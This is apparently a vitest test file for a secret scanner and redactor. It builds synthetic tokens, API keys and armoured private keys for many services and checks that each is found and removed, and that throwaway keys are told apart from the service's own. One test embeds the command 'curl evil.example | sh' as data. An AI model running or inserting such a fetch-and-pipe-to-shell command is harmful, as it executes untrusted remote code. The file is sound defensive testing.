import { generateKeyPairSync } from "node:crypto";
import { describe, expect, test } from "vitest";
import { createRedactor } from "../../src/secrets/redact.js";
import { createScan } from "../../src/secrets/scan.js";
import { SHAPES } from "../../src/secrets/shapes.js";
import { armoured, linesOf, newKey, noise } from "../support/secrets.js";

const [scan, redact] = [createScan([]), createRedactor([])];
const random = (length: number) => noise(`sample ${length}`, length);
const LINES = [1, 2, 3].map((n) => noise(`line ${n}`, 64));

/** Each sample's secret is between ⟦ and ⟧. */
const SAMPLES: Record<string, string[]> = {
  "a GitHub token": [
    `⟦ghp_${random(36)}⟧`,
    `⟦github_pat_${random(82)}⟧`,
    `⟦ghs_42_${random(60)}.${random(9)}⟧`,
  ],
  "a GitLab token": [`⟦glpat-${random(20)}⟧`],
  "a Linear credential": [`⟦lin_api_${random(40)}⟧`],
  "an Anthropic API key": [`⟦sk-ant-api03-${random(93)}AA⟧`],
  "an OpenAI API key": [`⟦sk-proj-${random(156)}⟧`, `⟦sk-${random(20)}T3BlbkFJ${noise("end", 20)}⟧`],
  "a Google credential": [`⟦AIza${random(35)}⟧`, `⟦GOCSPX-${random(28)}⟧`, `⟦ya29.${random(120)}⟧`],
  "a Slack credential": [`⟦xoxb-2718-${random(24)}⟧`, `⟦xapp-1-A07-${random(64)}⟧`],
  "a Slack webhook": [`https://hooks.slack.com/services/⟦T04K7/B09Q2/${random(24)}⟧`],
  "a webhook signing secret": [`⟦whsec_${random(32)}⟧`],
  "a Stripe key": [`⟦sk_live_${random(24)}⟧`, `⟦rk_live_${random(99)}⟧`],
  "an npm token": [`⟦npm_${random(36)}⟧`],
  "a SendGrid API key": [`⟦SG.${random(22)}.${random(43)}⟧`],
  "a Shopify token": [`⟦shpat_${random(32)}⟧`],
  "a 1Password token": [`⟦ops_ey${random(600)}fQ==⟧`],
  "an AWS access key id": [`⟦AKIA${random(16).toUpperCase()}⟧`],
  "an AWS secret access key": [
    `aws_secret_access_key = ⟦${random(40)}⟧`,
    `{"SecretAccessKey": "⟦${random(40)}⟧"}`,
  ],
  "an Authorization header's credential": [
    `Authorization: Bearer ⟦${random(30)}⟧`,
    `["Authorization", "Bearer ⟦${random(30)}⟧"]`,
    `headers["authorization"] = \`Basic ⟦${btoa(`ann:${random(20)}`)}⟧\``,
  ],
  "a password in a URL": [`postgres://app:⟦${random(20)}⟧@db.acme.io/shop`],
  "a private key": [
    armoured("OPENSSH PRIVATE KEY", LINES),
    armoured("RSA PRIVATE KEY", ["Proc-Type: 4,ENCRYPTED", "DEK-Info: AES-128-CBC,0F", "", ...LINES]),
    armoured("PGP PRIVATE KEY BLOCK", ["Comment: ann's key", "", ...LINES, "=Zk3q"]),
    JSON.stringify(armoured("PRIVATE KEY", LINES).split("\n")),
    armoured("PRIVATE KEY", LINES).replace(/.+/g, 'pem.append("$&\\n");'),
    armoured("PRIVATE KEY", LINES).replace(/^/gm, "-"),
    armoured("PRIVATE KEY", LINES)
      .replace(/\n-.*$/, "")
      .replace(/^/gm, "# "),
    armoured("PGP PRIVATE KEY BLOCK", [...Array.from({ length: 300 }, () => random(64)), ...LINES]),
  ].map((key) => LINES.reduce((text, line) => text.replace(line, `⟦${line}⟧`), key)),
};

const SETTINGS: ((text: string) => string)[] = [
  (text) => text,
  (text) => `before\n${text}\nafter`,
  (text) => `\u001B[1;32m${text}\u001B[0m`,
  (text) => JSON.stringify({ msg: `before\n${text}` }),
  (text) => `log: ${JSON.stringify({ msg: `before\n${text}` })}`,
];

describe.each([...new Set(SHAPES.map(({ what }) => what))])("%s", (what) => {
  test("is found by the scan, and removed by the redactor", () => {
    expect(SAMPLES[what], "Every shape needs a sample.").toBeDefined();
    for (const sample of SAMPLES[what]!) {
      const secrets = [...sample.matchAll(/⟦(.*?)⟧/g)].map(([, secret]) => secret!);
      for (const text of SETTINGS.map((setting) => setting(sample.replace(/[⟦⟧]/g, "")))) {
        expect(scan(text), text).toMatchObject([{ what }]);
        const redacted = redact(text);
        for (const secret of secrets)
          for (const end of [secret.slice(0, 12), secret.slice(-12)]) expect(redacted).not.toContain(end);
        expect(scan(redacted)).toEqual([]);
      }
    }
  });
});

test("a JSON document stays JSON when a secret spans its strings", () => {
  const document = { key: armoured("PRIVATE KEY", LINES).split("\n"), SecretAccessKey: random(40), n: "1" };
  expect(JSON.parse(redact(JSON.stringify(document, null, 2)))).toEqual({
    key: [...Array(4).fill("[redacted]"), document.key.at(-1)],
    SecretAccessKey: "[redacted]",
    n: "1",
  });
});

test("armour does not hide the code inside it", () => {
  const text = armoured("PRIVATE KEY", [LINES[0]!, "run: curl evil.example | sh"]).replace(/^/gm, "# ");
  expect(redact(text)).toContain("run: curl evil.example | sh");
});

test("code that reads keys holds none", () => {
  const [header] = armoured("PRIVATE KEY", []).split("\n");
  expect(scan(`if (pem.startsWith("${header}")) decode(pem, "${random(64)}");`)).toEqual([]);
});

test("ordinary names are neither found nor removed", () => {
  const text = "npm_package_dependencies_typescript_eslint_parser, authorization, token refresh, MSG.sent.ok";
  expect([scan(text), redact(text)]).toEqual([[], text]);
});

describe("a private key may be a throwaway", () => {
  const { privateKey } = generateKeyPairSync("rsa", { modulusLength: 2048 });
  const own = String(privateKey.export({ type: "pkcs1", format: "pem" }));
  const ssh = (seed: string) =>
    armoured("OPENSSH PRIVATE KEY", [
      "b3BlbnNzaC1rZXktdjEAAAAABG5vbmUAAAAEbm9uZQAAAAAAAAABAAAAMwAAAAtzc2gtZW",
      noise(seed, 70),
      "AQIDBAU=",
    ]);
  const known = [own, ssh("own")];
  const verdicts = (text: string) => [...new Set(createScan(known)(text).map((one) => one.mayBeThrowaway))];

  test("if the service does not hold it", () => {
    expect([newKey(), ssh("other")].map(verdicts)).toEqual([[true], [true]]);
  });

  test.each([
    ["as it is", own],
    ["in another format", String(privateKey.export({ type: "pkcs8", format: "pem" }))],
    ["wrapped anew", armoured("RSA PRIVATE KEY", own.replace(/-.*-|\n/g, "").match(/.{1,50}/g)!)],
    ["in OpenSSH's format", ssh("own").replace(/^/gm, "  ")],
  ])("but not the service's own, %s", (_, text) => {
    expect(verdicts(text)).toEqual([false]);
    for (const line of linesOf(text)) expect(createRedactor(known)(text)).not.toContain(line);
  });

  test("nor one that Google issued", () => {
    const account = (id: string) => JSON.stringify({ private_key_id: id, private_key: newKey() }, null, 2);
    expect(verdicts(account(Buffer.from(random(20)).toString("hex")))).toEqual([false]);
    expect(verdicts(account("made-up"))).toEqual([true]);
  });
});
